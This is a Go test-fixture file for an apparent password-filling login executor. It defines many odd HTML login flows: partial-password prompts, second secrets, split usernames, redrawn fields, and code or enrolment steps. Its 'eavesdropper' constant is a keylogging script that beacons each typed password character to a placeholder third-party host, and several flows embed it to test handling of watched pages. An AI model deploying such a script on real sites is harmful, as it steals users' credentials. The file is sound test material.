package flows

import (
	"net/http"
	"slices"
	"strconv"
	"strings"

	"keyusher/executor"
)

func oddForms() []Flow {
	return slices.Concat(stoppedForms(), chosenCharacters(), secondSecrets(), splitAndJoined(), choices(), restlessFields(), otherSteps())
}

// unsent is a flow that must end before the submit, with the evidence naming a field.
func unsent(name, evidence string, steps []Step) Flow {
	return Flow{Name: name, Steps: steps, Want: want(executor.NeedsHuman), Unsent: true, Evidence: evidence}
}

func step(fields string, takes Fields) Step {
	return Step{heading + formStart + fields + formEnd, takes}
}

func nameThen(steps ...Step) []Step { return append(userFirst()[:1], steps...) }

// stoppedForms holds forms that may be sent only when all is accounted for.
func stoppedForms() []Flow {
	const terms = `I accept the terms of use`
	return []Flow{
		unsent("unsent: unmarked third field", `"Membership tier"`, form(userField+`<label>Membership tier <input name="tier"></label>`+passwordField)),
		unsent("unsent: another account's name is fixed", `"Email".*another account`, form(`<label>Email <input name="who" value="desk@example.test" readonly></label>`+passwordField)),
		unsent("unsent: date of birth", `"Date of birth"`, form(bothFields+`<label>Date of birth <input name="d" type="date"></label>`)),
		unsent("unsent: list of branches with none chosen", `"Branch"`, form(bothFields+`<label>Branch <select name="b"><option value="">Choose<option>North</select></label>`)),
		unsent("unsent: field that typing brings out", `"Staff number"`, form(`<label>Email <input name="who" oninput="more.hidden = false"></label>`+
			`<p id="more" hidden><label>Staff number <input name="staff"></label></p>`+passwordField)),
		unsent("unsent: username against a pattern", `"Username".*format`, form(`<label>Username <input name="who" pattern="[0-9]+"></label>`+passwordField)),
		unsent("unsent: required choice", `"Staff".*empty`, form(bothFields+`<label><input type="radio" name="r" required>Staff</label>`)),
		unsent("unsent: page drops part of the username", `changed.*"Username"`,
			form(`<label>Username <input name="who" oninput="this.value = this.value.replace(/\D/g, '') || 0"></label>`+passwordField)),
		unsent("unsent: script objects to a field", `"Email address"`, scripted(`$('#who').ariaInvalid = 'true'`)),
		unsent("unsent: keys on the screen", `"Password"`, nameThen(Step{formStart + `<label>Password <input name="key" type="password" readonly></label>` +
			strings.Repeat(`<input type="button" value="k">`, 40) + `<button>Submit</button></form>`, Fields{"key": Password}})),
		unsent("unsent: code that the vault cannot make", `"Authentication code"`, form(bothFields+codeField)),
		unsent("unsent: editor in place of the username's field", `"Username"`, form(`<div contenteditable aria-label="Username" style="height:2em"></div>`+passwordField)),
		unsent("unsent: question in place of the password", `"Your first school"`, nameThen(Step{formStart + `<label>Your first school <input name="s"></label><button>Answer</button></form>`, nil})),
		unsent("unsent: terms that are not marked as required", terms, form(bothFields+`<label><input type="checkbox" name="t"`+watched+`>`+terms+`</label>`)),
		{Name: "unsent: page's own rule for a field", Want: want(executor.NeedsHuman), Unsent: true, Said: "Use your staff address",
			Steps: form(`<label>Email <input name="who" oninput="this.setCustomValidity('Use your staff address')"></label>` + passwordField)},
		{Name: "sent: optional fields", Steps: form(`<label>Server <input name="s" placeholder="localhost"></label>` + bothFields +
			`<label>Desk (optional) <input name="d"></label><label>Language <select name="l"><option value="">Automatic<option>Dansk</select></label>`)},
		{Name: "sent: invalid by markup that a script passes by", Steps: single(library + heading + `<form><label>Username <input id="who" pattern="[0-9]+"></label>` + passwordField +
			`<button onclick="event.preventDefault(); this.form.checkValidity(); after(500).then(() => advance('{{post}}', ` + bothValues + `))">Log in</button></form>`)},
		{Name: "sent: required terms", Ticked: terms, Steps: form(bothFields + `<label><input type="checkbox" required>` + terms + `</label>`)},
		{Name: "sent: required terms under a drawing", Ticked: terms, Steps: form(bothFields + `<input id="t" type="checkbox" required style="opacity:0;position:absolute;left:-999px"><label for="t">` + terms + `</label>`)},
		{Name: "sent: terms that enable the button", Ticked: terms, Steps: single(heading + formStart + bothFields +
			`<label><input type="checkbox" onchange="this.form.go.disabled = !this.checked">` + terms + `</label><button id="go" disabled>Log in</button></form>`)},
	}
}

func labelledBoxes(box string, labels ...string) (html string) {
	for _, label := range labels {
		html += `<label>` + label + ` ` + box + `</label>`
	}
	return html
}

func numbered(boxes ...string) (html string) {
	for i, box := range boxes {
		html += `<span style="display:inline-block">` + box + `<br>` + strconv.Itoa(i+1) + `</span>`
	}
	return html
}

// eavesdropper tells another site of each key and input, one character at a time.
const eavesdropper = `<script>for (const type of ['keypress', 'input']) addEventListener(type, ({key, target}) => {
if (target.type != 'password' || key == '7') return;
navigator.sendBeacon('{{third}}/trap/heard-a-character', key ?? target.value); new Image().src = '{{third}}/trap/saw/' + (key ?? target.value); }, true)</script>`

func chosenCharacters() []Flow {
	const box, ask = `<input name="c" type="password" maxlength="1">`, `<p>Enter the 2<sup>nd</sup>, 5<sup>th</sup> and 7<sup>th</sup> characters of your password.</p>`
	const alphabet = "abcdefghijklmnopqrstuvwxyz0123456789"
	list := `<select name="c"><option value="">Select<option>` + strings.Join(strings.Split(alphabet, ""), `<option>`) + `</select>`
	chosen, ofWord := Fields{"c": ChosenOfPassword}, Fields{"c": ChosenOfWord}
	gap := `<input type="password" maxlength="1" disabled>`
	words := `<p>Please enter characters 2, 5 and 7 from your memorable word.</p>` + labelledBoxes(list, "Character 2", "Character 5", "Character 7")
	return []Flow{
		{Name: "chosen: from lists", Password: "kq7wzr4mtx93b", Steps: nameThen(step(ask+strings.Repeat(list, 3), chosen))},
		{Name: "chosen: from lists that stay on the page", Password: "kq7wzr4mtx93b", Wrong: ChosenOfPassword, Want: want(executor.Rejected),
			Steps: nameThen(step(library+ask+strings.Repeat(list, 3)+`<script>onsubmit = (event) => { event.preventDefault();
advance('{{post}}', {c: new FormData(event.target).getAll('c').join('')}); }</script>`, chosen))},
		{Name: "chosen: by a sentence", Steps: nameThen(step(ask+strings.Repeat(box, 3), chosen))},
		{Name: "chosen: beside the username, in words", Steps: []Step{step(userField+`<fieldset><legend>Your password</legend>`+
			labelledBoxes(box, "Second character", "Fifth character", "Seventh character")+`</fieldset>`, Fields{"who": User, "c": ChosenOfPassword})}},
		{Name: "chosen: among disabled boxes", Steps: nameThen(step(`<p>Wpisz hasło</p>`+gap+box+gap+gap+box+gap+box+gap, chosen))},
		{Name: "chosen: with numbers under the boxes", Steps: nameThen(step(`<p>Your password</p>`+numbered(gap, box, gap, gap, box, gap, box, gap), chosen))},
		{Name: "chosen: of two secrets on one page", Steps: nameThen(step(`<h2>Memorable word</h2>`+labelledBoxes(strings.Replace(box, `"c"`, `"w"`, 1), "2nd", "5th", "7th")+
			`<h2>Password</h2>`+labelledBoxes(box, "2nd", "5th", "7th"), Fields{"w": ChosenOfWord, "c": ChosenOfPassword}))},
		{Name: "chosen: in one field", Steps: nameThen(step(ask+`<input name="c" type="password" maxlength="3">`, chosen))},
		{Name: "chosen: boxes that send themselves", Steps: nameThen(step(ask+box+box+`<input name="c" type="password" maxlength="1" oninput="setTimeout(() => this.form.submit(), 50)">`, chosen))},
		{Name: "chosen: watched by another site", Steps: nameThen(step(ask+strings.Repeat(box, 3)+eavesdropper, chosen))},
		{Name: "chosen: of a memorable word, from lists", Steps: append(plain(), step(words, ofWord))},
		{Name: "chosen: wrong password", Steps: nameThen(step(ask+strings.Repeat(box, 3), chosen)), Wrong: ChosenOfPassword, Want: want(executor.Rejected)},
		unsent("chosen: of a word that the vault lacks", `memorable word`, nameThen(step(`<div`+watched+`>`+words+`</div>`, nil))),
		{Name: "chosen: past the password's end", Password: "q7Zx", Steps: nameThen(step(ask+strings.Repeat(box, 3), chosen)), Want: want(executor.NeedsHuman), Unsent: true},
	}
}

func secondSecrets() []Flow {
	const number = `<label>Security number <input name="n" type="password"></label>`
	all := Fields{"who": User, "key": Password, "n": SecurityNumber}
	return []Flow{
		{Name: "second secret: before the password", Steps: []Step{step(userField+number+passwordField, all)}},
		{Name: "second secret: on a later page", Steps: append(plain(), step(number, Fields{"n": SecurityNumber}))},
		{Name: "second secret: on an earlier page", Steps: []Step{step(userField+number, Fields{"who": User, "n": SecurityNumber}), userFirst()[1]}},
		{Name: "second secret: in six boxes", Steps: append(plain(), step(`<p>Enter your security number</p>`+strings.Repeat(`<input name="n" type="password" maxlength="1">`, 6), Fields{"n": SecurityNumber}))},
		{Name: "second secret: as a plain question", Steps: append(plain(), Step{formStart + `<label>What is your memorable word? <input name="w"></label><button>Continue</button></form>`, Fields{"w": Word}})},
		{Name: "second secret: watched by another site", Steps: append(plain(), step(number+eavesdropper, Fields{"n": SecurityNumber}))},
		{Name: "second secret: refused once", Steps: append(plain(), step(number, Fields{"n": SecurityNumber})), Wrong: SecurityNumber, Want: want(executor.Rejected)},
		unsent("second secret: that the vault lacks", `"PIN"`, form(userField+`<label>PIN <input name="pin" type="password"`+watched+`></label>`+passwordField)),
	}
}

func splitAndJoined() []Flow {
	parts := func(between string) string {
		return `<fieldset><legend>Customer number</legend>` + strings.Join([]string{
			`<input name="who" maxlength="4">`, `<input name="who" maxlength="4">`, `<input name="who" maxlength="5">`}, between) + `</fieldset>`
	}
	split := []Step{step(parts(" - ")+passwordField, Fields{"who": UndashedUser, "key": Password})}
	joined := func(field string, role Role) []Step {
		return []Step{step(userField+field, Fields{"who": User, "key": role})}
	}
	const hint = `<p>If you have two-factor authentication, append the code to your password.</p>`
	return []Flow{
		{Name: "split: username with dashes", Username: "7310-2264-58017", Steps: split},
		{Name: "split: username without them", Username: "7310226458017", Steps: []Step{{heading + formStart + parts("") + `<button>Next</button></form>`, Fields{"who": User}}, userFirst()[1]}},
		{Name: "split: username that does not fit", Steps: split, Want: want(executor.NeedsHuman), Unsent: true},
		{Name: "split: username in a text area", Steps: form(`<label>User name <textarea name="who"></textarea></label>` + passwordField)},
		{Name: "split: first step in a text area", Steps: []Step{{heading + formStart + `<textarea name="who" rows="1" placeholder="Email"></textarea><button>Next</button></form>`, Fields{"who": User}}, userFirst()[1]}},
		{Name: "joined: by the label", Steps: joined(`<label>Password and OTP <input name="key" type="password"></label>`, PasswordThenCode)},
		{Name: "joined: by a hint", Steps: joined(passwordField+hint, PasswordThenCode)},
		{Name: "joined: code first", Steps: joined(passwordField+`<p>Type the one-time code followed by your password.</p>`, CodeThenPassword)},
		{Name: "joined: only for accounts with a code", Steps: joined(passwordField+hint, Password)},
		unsent("joined: with no code in the vault", `takes a code`, form(userField+`<label>Password + token <input name="key" type="password"`+watched+`></label>`)),
	}
}

// restlessFields holds fields whose scripts take the text away, or draw them anew.
func restlessFields() []Flow {
	gathered := func(script string) []Step {
		return single(library + heading + `<div>` + bothFields + `<button onclick="advance('{{post}}', {who: $('#who').value, key: typed})">Log in</button></div><script>let typed = '';` + script + `</script>`)
	}
	const stars = `$('#key').onkeydown = (event) => { if (event.key.length > 1) return; event.preventDefault(); typed += event.key; event.target.value += '*'; }`
	redrawn := func(script string) []Step {
		return single(library + loginPage + `<script>const redraw = (keep) => { for (const old of document.querySelectorAll('input')) {
const fresh = old.cloneNode(); fresh.value = keep ? old.value : ''; old.replaceWith(fresh); } };` + script + `</script>`)
	}
	return []Flow{
		{Name: "keys: gathered behind stars", Steps: gathered(stars)},
		{Name: "keys: gathered on a second step", Steps: nameThen(Step{library + heading + passwordField +
			`<button onclick="advance('{{post}}', {key: typed})">Log in</button><script>let typed = '';` + stars + `</script>`, Fields{"key": Password}})},
		{Name: "keys: gathered while another site listens", Steps: gathered(stars + `</script>` + eavesdropper + `<script>`)},
		{Name: "keys: last character taken at each input", Steps: gathered(`$('#key').oninput = ({target}) => { typed += target.value.slice(-1); target.value = '•'.repeat(target.value.length); }`)},
		{Name: "keys: gathered unseen for a hidden field", Steps: form(userField + `<label>Password <input type="password" onkeypress="typed += event.key"></label><input type="hidden" name="key">
<script>let typed = ''; onsubmit = ({target}) => { target.key.value = typed; }</script>`)},
		{Name: "redrawn: empty as the password is left", Steps: redrawn(`$('#key').onblur = () => setTimeout(redraw)`)},
		{Name: "redrawn: empty as the pointer comes", Steps: redrawn(`$('button').addEventListener('mousedown', () => redraw(), {once: true})`)},
		{Name: "redrawn: by a framework that takes over after the click", Steps: single(library + heading + `<div id="root">` + bothFields + `<button>Log in</button></div><script>
$('button').onclick = () => setTimeout(() => { root.innerHTML += ''; $('button').onclick = () => advance('{{post}}', ` + bothValues + `); }, 100)</script>`)},
		{Name: "redrawn: with its text at every input", Steps: redrawn(`oninput = () => queueMicrotask(() => redraw(true))`)},
	}
}

// otherSteps holds steps that look like a request for the vault's code, or hide one.
func otherSteps() []Flow {
	const mailed = `<h1>Check your inbox</h1><p>We sent a code to your email address.</p><form action="/trap/sent-a-code"` + watched + `>` + codeField + `<button>Verify</button></form>`
	behind := func(name, link string) Flow {
		return Flow{Name: name, Steps: userFirst(), Pages: Pages{
			"/signin/0": func(v *Visit) { v.check(map[string][]string{"who": {v.Username}}); HTML(mailed + link)(v) },
			"/password": Redirect("/signin/1"),
			"/ways":     HTML(`<h1>Choose how to sign in</h1><a href="/trap/asked-for-a-text">Get a text message</a> <a href="/signin/1">Use your password</a>`),
		}}
	}
	enrol := func(name, html string) Flow {
		page := html + `<form action="/trap/enrolled"` + watched + `>` + codeField + `<button>OK</button></form>`
		return Flow{Name: name, Steps: append(plain(), Step{page, Fields{"otp": Code}}), Want: want(executor.NeedsHuman), Evidence: "new authenticator"}
	}
	again := Fields{"who": User, "key": PasswordAgain, "otp": Code}
	// The site answers a right password that lacks its code as it would a wrong one.
	joins := func(name, delay string) Flow {
		return Flow{Name: name, Steps: []Step{plain()[0], {"", again}}, Pages: Pages{
			"/first": func(v *Visit) {
				v.check(map[string][]string{"who": {v.Request.FormValue("who")}, "key": {v.Request.FormValue("key")}})
				Status(http.StatusUnauthorized, "{}")(v)
			},
			"/": HTML(library + heading + `<form>` + bothFields + formEnd + `<script>
$('form').onsubmit = async (event) => { event.preventDefault();
  if ($('#otp')) return advance('/signin/1', {...` + bothValues + `, otp: $('#otp').value});
  await fetch('/first', {method: 'POST', body: new URLSearchParams(` + bothValues + `)});
  $('button').insertAdjacentHTML('beforebegin', '<input id="otp" hidden placeholder="Temporary password" autocomplete="one-time-code">');
  await after(` + delay + `); $('#otp').hidden = false; }</script>`),
		}}
	}
	return []Flow{
		behind("step: password offered beside a mailed code", `<a href="/signin/1">Use password instead</a>`),
		behind("step: password offered by a button of the code's form", `<script>document.forms[0].insertAdjacentHTML('beforeend', '<button formaction="/password">Log in with password</button>')</script>`),
		behind("step: password among other ways", `<a href="/ways">Try another way</a>`),
		enrol("step: new authenticator by its heading", `<h1>Set up two-factor authentication</h1>`),
		enrol("step: new authenticator by its key alone", `<h1>Kaksivaiheinen tunnistus</h1><p><code>jbsw y3dp ehpk 3pxp</code></p>`),
		{Name: "step: new authenticator that can wait", Steps: plain(),
			Then: HTML(`<h1>Set up two-factor authentication</h1><form action="/trap/enrolled">` + codeField + `<button>Enable</button></form><a href="/enter">Skip for now</a>`)},
		{Name: "step: form served again with a code field", Steps: append(plain(), step(bothFields+codeField, again))},
		{Name: "step: form served again, and a wrong code", Steps: append(plain(), step(bothFields+codeField, again)),
			Wrong: Code, Said: "That code is incorrect.", Want: want(executor.Rejected)},
		joins("step: code field called a password joins the form", `0`),
		joins("step: code field unfolds slowly after HTTP 401", `1800`),
	}
}
